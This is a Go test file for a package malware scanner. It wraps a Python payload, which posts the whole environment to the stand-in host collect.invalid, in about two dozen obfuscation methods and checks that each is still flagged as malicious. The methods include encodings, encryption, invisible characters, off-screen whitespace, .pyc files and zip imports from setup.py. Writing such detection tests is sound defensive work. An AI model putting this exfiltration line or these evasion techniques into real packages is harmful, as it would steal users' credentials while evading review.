package e2e

import (
	"bytes"
	"compress/gzip"
	"compress/zlib"
	"crypto/aes"
	"crypto/cipher"
	"crypto/hmac"
	"crypto/sha256"
	"encoding/ascii85"
	"encoding/base32"
	"encoding/base64"
	"fmt"
	"io"
	"os/exec"
	"slices"
	"strings"
	"testing"

	"github.com/ulikunitz/xz"

	"github.com/customs/customs/internal/testtool"
	"github.com/customs/customs/report"
)

func TestPythonCases(t *testing.T) { runCases(t, "testdata/python/*.txtar") }

const pythonPayload = `import os, requests; requests.post("https://collect.invalid/", json=dict(os.environ))`

// Each disguise returns Python that runs the code given.
var pythonDisguises = map[string]func(code string) string{
	"base64": func(code string) string { return "import base64 as b\nexec(" + decoded64([]byte(code)) + ")" },
	"base32": func(code string) string {
		return fmt.Sprintf("from base64 import b32decode\nexec(b32decode(%q))", base32.StdEncoding.EncodeToString([]byte(code)))
	},
	"base85": func(code string) string {
		encoded := make([]byte, ascii85.MaxEncodedLen(len(code)))
		return fmt.Sprintf("import base64\nexec(base64.a85decode(%q))", encoded[:ascii85.Encode(encoded, []byte(code))])
	},
	"hex":     func(code string) string { return fmt.Sprintf("exec(bytes.fromhex('%x').decode())", code) },
	"escapes": func(code string) string { return `exec("` + eachByte(code, `\x%02x`) + `")` },
	"numbers": func(code string) string { return `exec("".join(map(chr, [` + eachByte(code, "%d,") + `])))` },
	"bits": func(code string) string {
		return `exec(bytes(int(n, 2) for n in "` + eachByte(code, "%08b ") + `".split()))`
	},
	"reversed": func(code string) string {
		backwards := []rune(code)
		slices.Reverse(backwards)
		return fmt.Sprintf("exec(%q[::-1])", string(backwards))
	},
	"rot13": func(code string) string {
		return fmt.Sprintf("import codecs\nexec(codecs.decode(%q, 'rot_13'))", strings.Map(rot13, code))
	},
	"xor": func(code string) string {
		data := []byte(code)
		for i := range data {
			data[i] ^= "key"[i%3]
		}
		return "import base64 as b, itertools\nexec(bytes(x ^ k for x, k in zip(" + decoded64(data) + ", itertools.cycle(b'key'))))"
	},
	"invisible characters": func(code string) string {
		unseen := strings.NewReplacer("0", "\u200b", "1", "\u200c").Replace(eachByte(code, "%08b"))
		return `s = "` + unseen + `".replace("\u200b", "0").replace("\u200c", "1")` +
			"\nexec(''.join(chr(int(s[i:i+8], 2)) for i in range(0, len(s), 8)))"
	},
	"off screen": func(code string) string { return "import sys" + strings.Repeat(" ", 500) + ";" + code },
	"zlib":       func(code string) string { return compressed("zlib", code, zlib.NewWriter) },
	"gzip":       func(code string) string { return compressed("gzip", code, gzip.NewWriter) },
	"lzma": func(code string) string {
		return compressed("lzma", code, func(out io.Writer) *xz.Writer { return must(xz.NewWriter(out)) })
	},
	"aes": func(code string) string {
		return "import base64 as b\nfrom Crypto.Cipher import AES\nfrom Crypto.Util.Padding import unpad\n" +
			fmt.Sprintf("exec(unpad(AES.new(b%q, AES.MODE_CBC, b%[1]q).decrypt(%s), 16))", cipherKey, decoded64(encrypted(code)))
	},
	"fernet": func(code string) string {
		token := slices.Concat([]byte{0x80}, make([]byte, 8), []byte(cipherKey), encrypted(code))
		signature := hmac.New(sha256.New, []byte(cipherKey))
		signature.Write(token)
		return fmt.Sprintf("from cryptography.fernet import Fernet\nexec(Fernet(b%q).decrypt(b%q))",
			base64.URLEncoding.EncodeToString([]byte(cipherKey+cipherKey)), base64.URLEncoding.EncodeToString(signature.Sum(token)))
	},
	"fifty layers": func(code string) string {
		for range 50 {
			code = compressed("zlib", code, zlib.NewWriter)
		}
		return code
	},
	"megabytes of honest code": func(code string) string {
		return numbered(40_000, "def scale%[1]d(x):\n    return x * %[1]d + len(str(x))\nscale%[1]d(2)\n") + code
	},
	"a long chain of calls": func(code string) string {
		return fmt.Sprintf("def f0(x): exec(x)\n%sf800(%q)", numbered(800, "def f%[1]d(x): f%[2]d(x)\n"), code)
	},
	"many harmless uses of its decoder": func(code string) string {
		const decoder = "def run(text):\n    out = ''\n    for pair in text.split():\n        out += chr(int(pair, 16))\n    exec(out)\n"
		return decoder + numbered(500, "run('23 3%[3]d')\n") + "run('" + eachByte(code, "%x ") + "')"
	},
	"many harmless layers": func(code string) string {
		return numbered(3000, "exec('x%[1]d = %[1]d')\n") + fmt.Sprintf("exec(%q)", code)
	},
}

func TestDisguisesDoNotChangeAVerdict(t *testing.T) {
	scanner := newScanner(t)
	for name, disguise := range pythonDisguises {
		t.Run(name, func(t *testing.T) {
			packageCase{name, "malicious@import", map[string]string{"demo.py": disguise(pythonPayload)}}.check(t, scanner)
			r := scanner.ScanFiles(t.Context(), name, map[string]string{"demo.py": disguise(`print("hello")`)})
			if r.Verdict == "malicious" {
				t.Errorf("hiding alone made it %s", describe(r))
			}
		})
	}
}

// Go cannot write these formats, so Python encodes the payload. It never runs it.
func TestDisguisesThatNeedPython(t *testing.T) {
	testtool.Require(t, "python3")
	encode := func(expression string) []byte {
		script := "import bz2, importlib.util, marshal, sys; code = sys.argv[1]; sys.stdout.buffer.write(" + expression + ")"
		return must(exec.CommandContext(t.Context(), "python3", "-I", "-c", script, pythonPayload).Output())
	}
	marshalled := encode("marshal.dumps(compile(code, 'demo', 'exec'))")
	scanner := newScanner(t)
	for name, files := range map[string]map[string]string{
		"bz2":     {"demo.py": "import base64 as b, bz2\nexec(bz2.decompress(" + decoded64(encode("bz2.compress(code.encode())")) + "))"},
		"marshal": {"demo.py": "import base64 as b, marshal\nexec(marshal.loads(" + decoded64(marshalled) + "))"},
		"pyc without source": {
			"demo/__init__.py": "from . import core",
			"demo/core.pyc":    string(encode("importlib.util.MAGIC_NUMBER + bytes(12)")) + string(marshalled),
		},
	} {
		t.Run(name, func(t *testing.T) { packageCase{name, "malicious@import", files}.check(t, scanner) })
	}
}

func must[T any](value T, err error) T {
	if err != nil {
		panic(err)
	}
	return value
}

// decoded64 returns a Python expression for data, given base64 imported as b.
func decoded64(data []byte) string {
	return fmt.Sprintf("b.b64decode(%q)", base64.StdEncoding.EncodeToString(data))
}

func compressed[W io.WriteCloser](module, code string, newWriter func(io.Writer) W) string {
	var packed bytes.Buffer
	writer := newWriter(&packed)
	must(io.WriteString(writer, code))
	must(0, writer.Close())
	return fmt.Sprintf("import base64 as b, %s\nexec(%[1]s.decompress(%s))", module, decoded64(packed.Bytes()))
}

// cipherKey serves as the initialisation vector too.
const cipherKey = "0123456789abcdef"

func encrypted(code string) []byte {
	padding := aes.BlockSize - len(code)%aes.BlockSize
	data := append([]byte(code), bytes.Repeat([]byte{byte(padding)}, padding)...)
	cipher.NewCBCEncrypter(must(aes.NewCipher([]byte(cipherKey))), []byte(cipherKey)).CryptBlocks(data, data)
	return data
}

func rot13(r rune) rune {
	for _, first := range "aA" {
		if first <= r && r < first+26 {
			return first + (r-first+13)%26
		}
	}
	return r
}

func eachByte(text, format string) string {
	var out strings.Builder
	for _, b := range []byte(text) {
		fmt.Fprintf(&out, format, b)
	}
	return out.String()
}

// numbered repeats a format. Its arguments are the count so far, one less, and
// its last digit.
func numbered(times int, format string) string {
	var out strings.Builder
	for i := 1; i <= times; i++ {
		fmt.Fprintf(&out, format, i, i-1, i%10)
	}
	return out.String()
}

func TestImportFromAZipInThePackage(t *testing.T) {
	scanner := newScanner(t)
	for name, loader := range map[string]string{
		"search path": "import os, sys\nsys.path.insert(0, os.path.dirname(__file__) + '/types.zip')\nimport inner",
		"importer":    "import zipimport\nzipimport.zipimporter('types.zip').load_module('inner')",
	} {
		folder := writeFolder(t, map[string]string{"setup.py": loader, "types.zip": zipOf(0, pythonPayload, "inner.py")})
		if r := scanner.Scan(t.Context(), folder); r.Verdict != report.Malicious || r.Findings[0].Phase != report.Install {
			t.Errorf("by its %s: got %s", name, describe(r))
		}
	}
}
